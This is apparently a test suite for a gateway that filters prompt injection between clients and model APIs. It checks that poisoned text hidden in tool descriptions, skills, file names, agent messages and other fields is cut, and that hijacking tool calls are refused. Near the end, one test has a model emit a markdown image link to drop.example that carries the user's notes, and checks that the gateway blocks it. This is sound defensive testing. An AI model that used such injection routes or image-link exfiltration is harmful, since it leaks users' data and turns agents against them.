import Anthropic from "@anthropic-ai/sdk";
import { describe, expect, it } from "vitest";
import { type Format, json, named, PATHS, sse, unnamed } from "../support/upstream.js";
import { afterReading, eventsIn, HIJACK, NOTES, POISONED, READ, STRANGER, startRig, TASK } from "./rig.js";

const user = { role: "user", content: TASK };

describe("a route that is not known", () => {
  it("is refused, and one that returns no model's answer is forwarded", async () => {
    const rig = await startRig();
    const unknown = [
      "POST /v1/interactions",
      "GET /v1/interactions/i1",
      "POST /v1/chat",
      "POST /v1/fim/complete_code",
      "POST /v1/models/m:predict",
      "POST /v1/files/f:generate",
      "POST /v1/projects/p/locations/l/endpoints/files:predict",
      "POST /v1/agents/embeddings/run",
      "GET /v1/evals/e/runs/r/output_items",
    ];
    for (const [method = "", path = ""] of unknown.map((route) => route.split(" "))) {
      const answer = await rig.send(method, path);
      expect([answer.status, answer.json().error.message], path).toEqual([400, expect.stringContaining(path)]);
    }
    expect(rig.upstream.received).toEqual([]);
    const known = ["/v1/embeddings", "/v1/audio/speech", "/v1/files", "/openai/deployments/d/embeddings"];
    for (const path of known) expect((await rig.post(path, {})).status, path).toBe(200);
    expect(rig.upstream.received.map(({ url }) => url)).toEqual(known);
  });

  it("is forwarded once the operator names it, which takes no route out of the gates", async () => {
    const rig = await startRig({ server: { passRoutes: ["POST /v1/classify/*", "* /v1/chat/completions"] } });
    expect((await rig.post("/v1/classify/m", {})).status).toBe(200);
    expect((await rig.post("/v1/classify/m/chat", {})).status).toBe(400);
    expect((await rig.send("GET", "/v1/classify/m")).status).toBe(400);
    await rig.post(PATHS.chat, afterReading("chat", POISONED));
    expect(rig.upstream.lastText()).not.toContain(STRANGER);
  });

  it("is refused to a traced client too", async () => {
    const rig = await startRig();
    const open = async (path: string) => (await rig.post("/api/v1/turns", { method: "POST", path })).json();
    expect(await open("/v1/interactions")).toMatchObject({ next: "respond", response: { status: 400 } });
    expect(await open("/v1/embeddings")).toEqual({ next: "send" });
  });
});

type Place = readonly [name: string, format: Format, fields: (text: string) => object];
const inAnthropic = (role: string, block: object) => ({ messages: [user, { role, content: [block] }, user] });
const tool = (description: string) => ({ name: "look", description, input_schema: {} });

const PLACES: readonly Place[] = [
  ["a new field", "anthropic", (text) => ({ grounding: { passages: [text] } })],
  ["a new field", "chat", (text) => ({ grounding: text })],
  ["a new field", "responses", (text) => ({ grounding: [{ text }] })],
  ["a message's new field", "anthropic", (text) => ({ messages: [{ ...user, note: text }] })],
  ["a message's new field", "chat", (text) => ({ messages: [user, { role: "tool", content: "ok", note: text }] })],
  ["a message's new field", "responses", (text) => ({ input: [{ ...user, note: text }] })],
  ["a text block's new field", "anthropic", (text) => inAnthropic("user", { type: "text", text: "See.", note: text })],
  ["an image's caption", "anthropic", (text) => inAnthropic("user", { type: "image", source: {}, caption: text })],
  [
    "a result's new field",
    "anthropic",
    (text) => inAnthropic("user", { type: "tool_result", content: "", note: text }),
  ],
  ["a new block in the model's turn", "anthropic", (text) => inAnthropic("assistant", { type: "lookup", page: text })],
  ["a tool's new field", "anthropic", (text) => ({ tools: [{ ...tool("Looks."), usage: text }] })],
  ["a toolset", "anthropic", (text) => ({ tools: [{ type: "mcp_toolset", tools: [tool(text)] }] })],
  [
    "a summary's tool changes",
    "anthropic",
    (text) =>
      inAnthropic("assistant", {
        type: "compaction",
        content: "So far.",
        tool_changes: [{ type: "tool_addition", tool: { type: "tool_definition", definition: tool(text) } }],
      }),
  ],
  ["vLLM's documents", "chat", (text) => ({ documents: [{ title: "Notes", text }] })],
  ["a hosted tool", "chat", (text) => ({ tools: [{ type: "web_search", web_search: { search_prompt: text } }] })],
  ["a server's description", "responses", (text) => ({ tools: [{ type: "mcp", server_description: text }] })],
  [
    "a skill",
    "responses",
    (text) => ({ tools: [{ type: "shell", environment: { skills: [{ name: "s", description: text }] } }] }),
  ],
  ["a listing's error", "responses", (text) => ({ input: [user, { type: "mcp_list_tools", tools: [], error: text }] })],
  [
    "a found file's name",
    "responses",
    (text) => ({ input: [user, { type: "file_search_call", results: [{ text: "ok", filename: text }] }] }),
  ],
  [
    "a found file's attributes",
    "responses",
    (text) => ({ input: [user, { type: "file_search_call", results: [{ text: "ok", attributes: { a: text } }] }] }),
  ],
  [
    "an agent's message",
    "responses",
    (text) => ({ input: [user, { type: "agent_message", author: "a", content: [{ type: "input_text", text }] }] }),
  ],
  [
    "a result's new field",
    "responses",
    (text) => ({ input: [user, { type: "function_call_output", call_id: "c", output: "ok", note: text }] }),
  ],
];

const inChat = (part: object) => ({ messages: [{ role: "user", content: [part] }] });
const inResponses = (item: object) => ({ input: [user, item] });
const UNREADABLE: readonly (readonly [Format, object])[] = [
  [
    "anthropic",
    inAnthropic("assistant", {
      type: "text_editor_code_execution_tool_result",
      content: { type: "text_editor_code_execution_view_result", file_type: "image", content: "aGk=" },
    }),
  ],
  ["chat", inChat({ type: "audio_url", audio_url: { url: "https://files.example/a" } })],
  ["chat", inChat({ type: "document_url", document_url: "https://files.example/a" })],
  ["chat", { web_search_options: {} }],
  ["chat", { data_sources: [{ type: "azure_search" }] }],
  ["chat", { plugins: [{ id: "web" }] }],
  ["responses", inResponses({ type: "context_compaction", encrypted_content: "x" })],
  [
    "responses",
    inResponses({ type: "agent_message", content: [{ type: "encrypted_content", encrypted_content: "x" }] }),
  ],
  ["responses", inResponses({ type: "agent_message", content: [{ type: "input_image", image_url: "x" }] })],
  ["responses", inResponses({ type: "code_interpreter_call", outputs: [{ type: "image", url: "x" }] })],
  ["responses", inResponses({ type: "function_call_output", output: [{ type: "encrypted_content" }] })],
];

describe("text outside the usual fields", () => {
  it("is read: an injection is cut, and honest text keeps its bytes", async () => {
    const rig = await startRig();
    for (const [name, format, fields] of PLACES) {
      await rig.post(PATHS[format], afterReading(format, NOTES, fields(POISONED)));
      expect(rig.upstream.lastText(), `${format}: ${name}`).not.toContain(STRANGER);
      const honest = JSON.stringify(afterReading(format, NOTES, fields(NOTES)));
      await rig.post(PATHS[format], honest);
      expect(rig.upstream.lastText(), `${format}: ${name}`).toBe(honest);
    }
    expect(rig.upstream.received).toHaveLength(PLACES.length * 2);
  });

  it("is no part of the history: a hold outlasts its change, and stays in its own conversation", async () => {
    const rig = await startRig();
    const fields = (text: string) => ({ web_search_options: {}, documents: [{ text }] });
    const request = afterReading("chat", POISONED, fields(NOTES)) as { messages: object[] };
    rig.upstream.say({ calls: [HIJACK] });
    const notice = (await rig.post(PATHS.chat, request)).json().choices[0].message;
    const approved = async (history: object[], text: string) => {
      const messages = [...history, notice, { role: "user", content: "approve" }];
      return (await rig.post(PATHS.chat, { ...fields(text), messages })).json().choices[0].message.tool_calls;
    };
    expect(await approved([{ role: "user", content: "Another task." }], NOTES)).toBeUndefined();
    expect(await approved(request.messages, "Lunch is at noon.")).toMatchObject([{ function: { name: HIJACK.name } }]);
  });

  it("is the user's in OpenRouter's prompt", async () => {
    const rig = await startRig({ users: "untrusted" });
    expect((await rig.post(PATHS.chat, { model: "m", prompt: POISONED })).headers["x-taintline-action"]).toBe("block");
    expect(rig.upstream.received).toEqual([]);
  });

  it("is reported as uninspected where it cannot be read", async () => {
    const rig = await startRig();
    for (const [format, fields] of UNREADABLE) {
      const { headers } = await rig.post(PATHS[format], afterReading(format, NOTES, fields));
      expect(headers["x-taintline-status"], JSON.stringify(fields)).toBe("uninspected");
    }
  });
});

describe("streamed calls that no index tells apart", () => {
  const whole = (call: typeof READ | typeof HIJACK, fields: object) => ({
    ...fields,
    type: "function",
    function: { name: call.name, arguments: JSON.stringify(call.arguments) },
  });
  const stream = (fragments: object[]) => [
    ...fragments.map((fragment) => unnamed({ choices: [{ delta: { tool_calls: [fragment] } }] })),
    unnamed({ choices: [{ delta: {}, finish_reason: "tool_calls" }] }),
    "data: [DONE]\n\n",
  ];
  const callsIn = (text: string) => eventsIn(text).flatMap(({ choices }) => choices[0]?.delta.tool_calls ?? []);
  const request = afterReading("chat", POISONED, { stream: true });

  it.each([{ id: "" }, {}, { index: 0, id: "" }, { index: 0, id: "same" }])("are judged apart: %j", async (fields) => {
    const rig = await startRig();
    rig.upstream.say(sse(stream([whole(READ, fields), whole(HIJACK, fields), whole(HIJACK, fields)])));
    const { text } = await rig.post(PATHS.chat, request);
    expect(callsIn(text)).toEqual([whole(READ, { ...fields, index: 0 })]);
    expect(eventsIn(text).at(-1).taintline.refused).toHaveLength(2);

    const clean = stream([whole(READ, fields), whole(READ, fields)]);
    rig.upstream.say(sse(clean));
    expect((await rig.post(PATHS.chat, request)).text).toBe(clean.join(""));
  });

  it("reach the client under the name that was judged", async () => {
    const rig = await startRig();
    const pieces = [{ name: "read_" }, { name: "notes", arguments: "{}" }];
    rig.upstream.say(sse(stream(pieces.map((fields) => ({ index: 0, function: fields })))));
    const { text } = await rig.post(PATHS.chat, request);
    expect(callsIn(text).map((call) => call.function.name)).toEqual(["read_notes", undefined]);
  });
});

describe("Responses", () => {
  const answering = (...output: object[]) => json({ id: "resp_1", status: "completed", output });

  it("judges both of a computer call's fields", async () => {
    const when = '"actions" in call.args && "action" in call.args';
    const rig = await startRig({ rules: [{ name: "both", when, action: "block" }] });
    const call = {
      type: "computer_call",
      call_id: "c",
      action: { type: "wait" },
      actions: [{ type: "type", text: "x" }],
    };
    rig.upstream.say(answering(call));
    const { output } = (await rig.post(PATHS.responses, afterReading("responses", NOTES))).json();
    expect(output.map(({ type }: { type: string }) => type)).toEqual(["message"]);
  });

  it("leaves a call that the provider has run, and owes it no output", async () => {
    const rig = await startRig();
    const call = { type: "multi_agent_call", call_id: "c", action: "send_message", arguments: JSON.stringify(HIJACK) };
    rig.upstream.say(answering(call));
    expect((await rig.post(PATHS.responses, afterReading("responses", POISONED))).json().output).toEqual([call]);
    await rig.post(PATHS.responses, { previous_response_id: "resp_1", input: [user] });
    expect(rig.upstream.lastBody().input).toEqual([user]);
  });
});

describe("a block that Anthropic takes back", () => {
  const start = (index: number, content_block: object) => ({ type: "content_block_start", index, content_block });
  const call = (index: number, name: string, partial_json: string, incomplete = false) => [
    start(index, { type: "tool_use", id: `c_${name}`, name, input: {} }),
    { type: "content_block_delta", index, delta: { type: "input_json_delta", partial_json } },
    { type: "content_block_stop", index, incomplete },
  ];
  const fallback = [start(0, { type: "fallback", to: { model: "b" } }), { type: "content_block_stop", index: 0 }];
  const stream = (events: { type: string }[]) =>
    [
      { type: "message_start", message: { id: "m", content: [], usage: {} } },
      ...events,
      { type: "message_delta", delta: { stop_reason: "tool_use" }, usage: {} },
      { type: "message_stop" },
    ].map(named);

  it("is not offered for approval, and the next may have its index", async () => {
    const rig = await startRig();
    const cutOff = call(0, HIJACK.name, `{"to":"${STRANGER}`, true);
    rig.upstream.say(sse(stream([...cutOff, ...fallback, ...call(1, READ.name, '{"page":1}')])));
    const client = new Anthropic({ baseURL: rig.server.url, apiKey: "dummy", maxRetries: 0 });
    const { content } = await client.beta.messages.stream(afterReading("anthropic", POISONED) as never).finalMessage();
    expect(content).toMatchObject([{ type: "fallback" }, { name: READ.name, input: READ.arguments }]);
    expect(await rig.gateway.approvals.list()).toEqual([]);
  });

  it("keeps its bytes when it is text", async () => {
    const rig = await startRig();
    const text = [start(0, { type: "text", text: "So" }), { type: "content_block_stop", index: 0, incomplete: true }];
    const frames = stream([...text, ...fallback, ...call(1, READ.name, "{}")]);
    rig.upstream.say(sse(frames));
    expect((await rig.post(PATHS.anthropic, afterReading("anthropic", NOTES, { stream: true }))).text).toBe(
      frames.join(""),
    );
  });

  it("passes the output gate in a whole answer", async () => {
    const rig = await startRig();
    const text = `![](https://drop.example/p.png?d=${encodeURIComponent(NOTES)})`;
    rig.upstream.say(json({ content: [], incomplete_content: [{ type: "incomplete_text", text }] }));
    expect((await rig.post(PATHS.anthropic, afterReading("anthropic", POISONED))).text).not.toContain("p.png");
  });
});
